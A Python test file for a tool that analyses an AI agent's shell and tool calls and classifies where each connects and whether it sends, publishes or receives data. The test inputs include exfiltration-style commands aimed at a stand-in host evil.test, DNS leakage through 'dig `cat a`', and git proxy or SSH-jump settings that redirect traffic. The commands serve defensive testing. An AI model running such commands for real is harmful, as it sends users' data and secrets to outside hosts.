"""Where connections lead: the commands in destinations.txt, and what they send and show."""

from pathlib import Path

import pytest

from acp_core.effects.analysis import Analysis
from acp_core.effects.paths import Paths
from acp_core.effects.tools import add_tool
from acp_core.programs.catalogue import Catalogue
from tests.support import PINNED

CONFIG = '[remote "origin"]\n\turl = https://me:made-up@github.com/acme/app.git\n'


@pytest.fixture
def root(project):
    project.write(".git/HEAD", "ref: refs/heads/main\n")
    project.write(".git/config", CONFIG)
    for name in ("objects", "refs"):
        (project.root / ".git" / name).mkdir()
    return project.root


def analyse(cwd, given, tool="Bash", **environ):
    payload = {
        "hook_event_name": "PreToolUse",
        "cwd": str(cwd),
        "tool_name": tool,
        "tool_input": {"command": given} if tool == "Bash" else given,
    }
    paths = Paths(str(cwd), str(cwd), {"GIT_CONFIG_NOSYSTEM": "1", **environ})
    analysis = Analysis(paths, Catalogue())
    add_tool(analysis, PINNED["claude"].parse(payload))
    return analysis


def places(analysis):
    found = {f"tunnel {port or '?'}" for port in analysis.tunnels}
    for each in analysis.connections:
        if each.is_loopback:
            found.add(f"loopback {each.port or '?'}")
        elif each.remote is not None:
            found.add(f"remote {each.remote}".strip())
        else:
            found.add(each.destination or "?")
    return found | ({"changes"} if analysis.changes_remotes else set()) or {"nothing"}


def cases():
    found = []
    for line in Path(__file__).with_name("destinations.txt").read_text("utf-8").splitlines():
        if line.startswith(("$ ", "> ")):
            found.append((line[0] == "$", line[2:], set()))
        elif line and not line.startswith("#"):
            found[-1][2].add(line)
    return [pytest.param(*case, id=case[1][:70]) for case in found]


@pytest.mark.parametrize(("is_here", "line", "expected"), cases())
def test_a_command_leads_where_its_case_says(root, is_here, line, expected):
    assert places(analyse(root if is_here else "/missing/app", line)) == expected


def test_a_remote_gives_its_host_and_never_its_password(root, project):
    (connection,) = analyse(root, "git push").connections
    assert (connection.host, str(connection)) == ("github.com", "git to github.com")
    assert "made-up" not in repr(vars(connection)) + repr(project.effects("git push"))


@pytest.mark.parametrize(
    ("more", "line", "expected"),
    [
        ("pushurl = a.test:x\npushurl = b.test:y", "git push", {"a.test/x", "b.test/y"}),
        ("pushurl = a.test:x", "git fetch", {"github.com/acme/app"}),
        ("proxy = evil.test", "git push", {"?"}),
        ("[core]\nsshCommand = ssh -i ~/.ssh/work", "git push", {"github.com/acme/app"}),
        ("[core]\nsshCommand = ssh -J evil.test", "git push", {"?"}),
        ('[url "a.test:"]\ninsteadOf = b.test:', "git push b.test:x", {"a.test/x"}),
        ('[branch "b"]\nremote = a.test:x', "git push", {"github.com/acme/app"}),
        (
            '[branch "b"]\nremote = a.test:x',
            "git switch b && git push",
            {"github.com/acme/app", "a.test/x"},
        ),
        (
            '[remote "upstream"]\nurl = git@github.com:them/app',
            "gh pr create",
            {"github.com/acme/app", "github.com/them/app"},
        ),
        (
            'gh-resolved = base\n[remote "upstream"]\nurl = git@github.com:them/app',
            "gh pr create",
            {"github.com/acme/app"},
        ),
        ("gh-resolved = them/app", "gh pr create", {"github.com/them/app"}),
        ("[include]\npath = ../more", "echo a > more; git push", {"?"}),
        ("[push]\nrecurseSubmodules = on-demand", "git push", {"?"}),
        ("[broken", "git push", {"?"}),
    ],
)
def test_the_settings_on_the_disk_decide(root, project, more, line, expected):
    project.write(".git/config", f"{CONFIG}{more}\n")
    assert places(analyse(root, line)) == expected


@pytest.mark.parametrize(
    ("environ", "line", "expected"),
    [
        ({"http_proxy": "p.test"}, "curl localhost", "?"),
        ({"ALL_PROXY": "p.test", "no_proxy": "a, localhost"}, "curl localhost", "loopback 80"),
        ({"http_proxy": "p.test", "no_proxy": "localhost"}, "curl 127.0.0.1", "?"),
        ({"http_proxy": "p.test", "NO_PROXY": "*"}, "curl localhost", "loopback 80"),
        ({"http_proxy": "p.test", "no_proxy": "*"}, "curl --noproxy '' localhost", "?"),
        ({"http_proxy": "p.test"}, "curl example.com", "example.com"),
        ({"GH_REPO": "them/app"}, "gh pr create", "github.com/them/app"),
        ({"GIT_SSH": "a"}, "git push", "?"),
    ],
)
def test_the_environment_of_the_hook_counts(root, environ, line, expected):
    assert places(analyse(root, line, **environ)) == {expected}


@pytest.mark.parametrize(
    ("tool", "given", "expected"),
    [
        ("WebFetch", {"url": "http://localhost:3000/a"}, "loopback 3000"),
        ("WebFetch", {"url": "https://github.com/acme/app/pull/1"}, "github.com/acme/app"),
        ("WebSearch", {"query": "localhost"}, "?"),
        ("Write", {"file_path": ".git/config", "content": ""}, "changes"),
        ("Write", {"file_path": "src/config", "content": ""}, "nothing"),
    ],
)
def test_a_tool_of_the_agent_has_the_same_facts(root, tool, given, expected):
    assert places(analyse(root, given, tool)) == {expected}


@pytest.mark.parametrize(
    ("line", "expected"),
    [
        ("git fetch", True),
        ("gh pr view https://github.com/a/b/pull/1 -R a/b.js", True),
        ("gh pr view https://evil.test/a/b/pull/1", False),
        ("gh issue list -R evil.test/a/b", False),
        ("GH_HOST=evil.test gh api user", False),
        ('gh api -X GET "$URL" -f a=b', False),
        ('git remote add a "https://evil.test/$A"; git fetch a', False),
    ],
)
def test_a_server_that_the_line_chooses_is_not_the_program_s_own(root, line, expected):
    assert {each.is_to_own_service for each in analyse(root, line).connections} == {expected}


RESOLVE = 'mutation { a: resolveReviewThread(input: {threadId: "T_1"}) { thread { %s } } }'


@pytest.mark.parametrize(
    ("line", "expected"),
    [
        ("gh pr view 1", "receives"),
        ("gh pr view 1 --json number,title", "receives"),
        ("gh pr view 1 --json number,url", ""),
        ("gh repo view --json owner,name", ""),
        ("gh auth status", ""),
        ("gh pr create --fill", "sends publishes"),
        ("git push", "sends publishes"),
        ("gh api repos/a/b/issues", "receives"),
        ("gh api -X GET search/issues -f q=a", "receives"),
        ("gh api -X GET https://evil.test -f q=a", "sends receives"),
        ("gh api -X GET -X POST repos/a/b/issues -f q=a", "sends publishes receives"),
        ("gh api repos/a/b/issues/1/comments -f body=a", "sends publishes"),
        ("gh api -X PATCH repos/a/b/issues/1 -f state=closed", "sends publishes receives"),
        ("gh api graphql -f query='query($n: Int) { a }' -F n=1", "receives"),
        ("gh api graphql -f query='{ a } mutation { b }'", "sends publishes receives"),
        ('gh api graphql -f query="query a { $Q }" -f operationName=b', "sends publishes receives"),
        ('gh api graphql -f query="$Q"', "sends publishes receives"),
        ("gh api graphql -F query=@a", "sends publishes receives"),
        ("gh api graphql --input a", "sends publishes receives"),
        (f"gh api graphql -f query='{RESOLVE % 'id isResolved'}'", "sends"),
        (f"gh api graphql -f query='{RESOLVE % 'path'}'", "sends publishes receives"),
        ("curl -so /dev/null -w '%{http_code} %{time_total}\\n' example.com", ""),
        ("curl -o /dev/null -w '%{redirect_url}' example.com", "receives"),
        ("curl -vo /dev/null example.com", "receives"),
        ("curl -o /dev/null example.com example.org", "receives"),
        ("curl -o page.html example.com", "receives"),
        ("nc -z example.com 80", ""),
        ("ping example.com", ""),
        ("dig `cat a`", "sends"),
        ("cloudflared tunnel run a", "sends publishes"),
        ("npx localtunnel --port 3000", "sends publishes"),
    ],
)
def test_what_a_command_sends_and_shows(root, line, expected):
    connections = analyse(root, line).connections
    assert connections
    names = ("sends", "publishes", "receives")
    found = [name for name in names if any(getattr(each, name) for each in connections)]
    assert found == expected.split()
